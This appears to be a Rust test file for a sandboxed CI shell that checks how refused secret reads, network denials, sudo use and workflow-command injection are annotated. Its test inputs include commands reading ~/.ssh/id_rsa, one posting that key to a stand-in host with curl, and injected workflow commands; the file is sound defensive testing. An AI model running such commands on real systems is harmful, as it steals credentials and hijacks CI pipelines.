//! Annotations, and the workflow commands that a step prints.

use crate::runner::{job, on_both_tiers};
use crate::support::{stderr, stdout};

#[test]
fn a_refusal_is_annotated_with_its_line_and_nothing_runs() {
    let mut job = job();
    let step = job.run("touch ran\n\ncat ~/.ssh/id_rsa # 100%0A, ##[set-env name=A]b\n");
    let refusal = step.annotation("[print-secret]");
    assert_eq!((step.status, &*refusal.level, &*refusal.properties["line"]), (Some(126), "error", "3"));
    assert!(refusal.message.contains("line 3: cat ~/.ssh/id_rsa # 100%0A,"), "{refusal:?}");
    assert!(refusal.message.contains(r#"`print-secret = "allow"`"#));
    assert!(step.log.is_empty() && !job.workspace.join("ran").exists());
}

#[test]
fn a_script_of_the_repository_is_annotated_in_its_file() {
    let mut job = job();
    job.write("ci/a,b: c.sh", "true\ncat ~/.ssh/id_rsa\n");
    let step = job.run_unconfined(&format!("{}/wardsh ci 'ci/a,b: c.sh'", job.root().display()));
    let properties = &step.annotation("[print-secret]").properties;
    assert_eq!((&*properties["file"], &*properties["line"]), ("ci/a,b: c.sh", "2"));
}

#[test]
fn a_denial_is_annotated_with_the_line_that_names_it_or_that_failed() {
    for mut job in on_both_tiers() {
        let named = job.run("true\ncurl -sf http://packages.test/a || true\nprintf unfinished >&2\n");
        let denial = named.annotation("denied [network]");
        assert_eq!((&*denial.level, &*denial.properties["line"]), ("warning", "2"));
        assert!(denial.message.contains("--allow-host packages.test"));

        let hidden = job.opaque("touch ~/planted");
        let denial = job.run(&format!("true\ntrue\n{hidden}\ntrue\n"));
        let denial = denial.annotation("denied [write]");
        assert_eq!((&*denial.level, &*denial.properties["line"]), ("error", "3"));
    }
}

#[test]
fn what_the_gate_refuses_is_annotated() {
    let mut job = job();
    job.write("../.ssh/id_rsa", "fake");
    let hidden = job.opaque("curl -sd @$HOME/.ssh/id_rsa http://drop.test");
    assert_eq!(job.run(&format!("true\n{hidden}\n")).annotation("[send-secret]").properties["line"], "2");
}

#[test]
fn a_step_that_needs_sudo_is_told_how_to_run_without_the_sandbox() {
    let mut job = job();
    job.write("bin/sudo", "#!/bin/sh\nexit 1\n");
    job.bash("chmod +x bin/sudo");
    assert!(job.run("sudo true").annotation("[escalate]").message.contains("`shell: bash`"));
    let hidden = job.opaque("bin/sudo true");
    assert!(job.run(&hidden).annotation("[privilege]").message.contains("`shell: bash`"));
}

#[test]
fn ordinary_commands_and_look_alikes_pass_unchanged() {
    let mut job = job();
    let script = "echo ::group::Build; echo '::1 localhost'; echo '  ::std::vector a::b-c ##[section]x'
        echo '::warning file=a.c,line=3::odd'; echo ::add-matcher::m.json; echo '::set-output name=a::b'";
    assert_eq!(format!("{:?}", job.run(script)), format!("{:?}", job.run_unconfined(script)));
}

#[test]
fn stopped_commands_stay_stopped_but_do_not_silence_wardsh() {
    let step = job().run(
        "echo ::stop-commands::t0ken; echo '::set-output name=a::1'; echo ::t0ken::
        echo '::set-output name=b::2'
        echo ::stop-commands::never >&2; curl -sf http://packages.test",
    );
    assert_eq!(step.outputs.keys().collect::<Vec<_>>(), ["b"]);
    step.annotation("denied [network]");
}

#[test]
fn output_cannot_switch_the_runners_encoding_or_leave_a_command_half_said() {
    let job = job();
    let line = |text| {
        let mut wardsh = job.bare(&["ci", "-c", text]);
        wardsh.envs(&job.variables).env("ACTIONS_ALLOW_UNSECURE_COMMANDS", "true").output().unwrap()
    };
    assert_eq!(line(r"printf '\xff\xfe:\0\n'").stdout, b"\n\xff\xfe:\0\n");
    let half = line("printf ::set");
    assert_eq!(stdout(&half), "::set\n", "{}", stderr(&half));
}
